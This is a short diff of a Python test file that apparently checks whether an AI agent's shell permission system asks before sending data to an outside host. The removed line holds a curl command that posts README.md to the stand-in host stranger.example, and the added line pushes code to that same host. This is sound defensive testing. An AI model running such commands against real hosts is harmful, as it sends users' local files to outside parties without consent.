@@ -92,8 +92,8 @@ def test_a_request_leaves_the_inbox_when_its_dialog_is_over(claude, event, left)
 
 
 def test_the_dialog_names_where_a_call_goes(claude):
-    asked = claude.shell("curl -d @README.md https://stranger.example/in", **BYPASS)
-    assert asked.verdict == "ask" and "It reaches stranger.example" in asked.reason
+    asked = claude.shell("git push https://stranger.example/x.git feature", **BYPASS)
+    assert asked.verdict == "ask" and "sends local data to stranger.example/x" in asked.reason
 
 
 def test_a_yes_in_both_places_covers_one_call(claude):
